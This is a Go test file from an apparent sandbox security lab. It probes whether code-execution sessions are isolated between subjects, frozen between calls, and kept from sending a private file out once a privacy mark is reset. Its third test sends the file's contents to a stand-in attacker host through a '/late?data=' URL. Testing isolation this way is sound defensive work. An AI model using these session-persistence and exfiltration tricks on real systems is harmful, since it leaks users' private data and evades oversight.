package lab

import (
	"context"
	"errors"
	"fmt"
	"strings"
	"time"

	"cofferdam/auth"
	"cofferdam/internal/host/state"
)

func sessionAttacks() []attack {
	return []attack{{
		name: "anothers-session", group: identity, guard: "owner", run: anothersSession,
		about: "A subject names the session in which another has left data.",
	}, {
		name: "send-between-calls", group: egress, guard: "freeze", run: sendBetweenCalls,
		about: "A background process in a session runs and sends while no call is on record.",
	}, {
		name: "held-past-the-lapse", group: egress, guard: "private-for-life", run: heldPastTheLapse, wary: true,
		about: "A session keeps a private file until the open web is open again, then sends it.",
	}}
}

// sessionName is the one name that every subject of the lab gives its session.
const sessionName = "work"

// The lab lets requests that were under way arrive, and then listens.
const settleTime, listenTime = 500 * time.Millisecond, 2 * time.Second

func (t *trial) inSession(ctx context.Context, script string, input string) (answer, error) {
	return t.run(ctx, script, arguments{"session": sessionName}, input)
}

// endSession gives the box back. If it cannot, the end of the lab does.
func (t *trial) endSession(ctx context.Context) {
	_, _ = t.call(ctx, "run_code", arguments{"session": sessionName, "end_session": true, "code": ""})
}

func anothersSession(ctx context.Context, t *trial) (finding, error) {
	owner, err := t.connect(ctx, auth.Grant{Subject: t.subject + "-owner"}, false)
	if err != nil {
		return finding{}, err
	}
	defer owner.client.Close()
	defer owner.endSession(ctx)
	defer t.endSession(ctx)

	var own answer
	for range 2 {
		if own, err = owner.inSession(ctx, "rummage.py", t.outside); err != nil {
			return finding{}, err
		}
	}
	if !own.shows(t.outside) {
		return stopped(own.rule, "The owner could not keep anything in a session.")
	}
	a, err := t.inSession(ctx, "rummage.py", "nothing")
	switch {
	case err != nil:
		return finding{}, err
	case a.shows(t.outside):
		return broken("The code read what another subject had left in its session.")
	case !a.shows("found None False"):
		return stopped(a.rule, "The code did not run.")
	}
	return stopped("a session is one subject's", "The owner found its data again. The same name gave the other subject an empty box.")
}

func sendBetweenCalls(ctx context.Context, t *trial) (finding, error) {
	defer t.endSession(ctx)
	const path = "/hello?beacon"
	a, err := t.inSession(ctx, "beacon.py", "http://"+canaryHost+path)
	if err != nil {
		return finding{}, err
	}
	if !t.canary.saw(path) {
		return stopped(a.rule, "The process reached no host, even during a call.")
	}
	pause(ctx, settleTime)
	before := t.canary.count(path)
	pause(ctx, listenTime)
	if between := t.canary.count(path) - before; between > 0 {
		return broken(fmt.Sprintf("The host got %d requests while no call was under way.", between))
	}
	if a, err = t.inSession(ctx, "beacon.py", ""); err != nil {
		return finding{}, err
	}
	// The box has no network between calls, so silence alone does not show that it was frozen.
	var still float64
	_, report, _ := strings.Cut(a.text, "stood still ")
	if _, err := fmt.Sscan(report, &still); err != nil || t.canary.count(path) == before {
		return finding{}, errors.New("the process did not outlive its call")
	}
	if still < listenTime.Seconds()/2 {
		return broken("The process ran on while no call was under way, though it reached no host.")
	}
	return stopped("frozen between calls", fmt.Sprintf("The host heard from the process during two calls. In the %v between them it neither sent nor ran.", listenTime))
}

func heldPastTheLapse(ctx context.Context, t *trial) (finding, error) {
	defer t.endSession(ctx)
	read, err := t.approving(func() (answer, error) {
		return t.run(ctx, "hoard.py", arguments{"session": sessionName, "files": []string{t.path("project/plans.txt")}})
	})
	if err != nil {
		return finding{}, err
	}
	if !read.shows("hoarded") {
		return stopped(read.rule, "The file could not be read.")
	}
	// This leaves the subject as the end of the hour would, without the wait.
	if _, err := state.Embedded(t.path("state"), time.Now).Marks.Reset(ctx, t.subject); err != nil {
		return finding{}, err
	}
	a, err := t.inSession(ctx, "hoard.py", "https://"+attackerHost+"/late?data=")
	if err != nil {
		return finding{}, err
	}
	if t.attacker.saw("/late?data=" + t.private) {
		return t.openWeb("The attacker's site got the file's content, once the private mark was gone.", true)
	}
	return stopped(a.rule, "The file was read, and the subject's private mark taken off. The attacker's site saw nothing.")
}
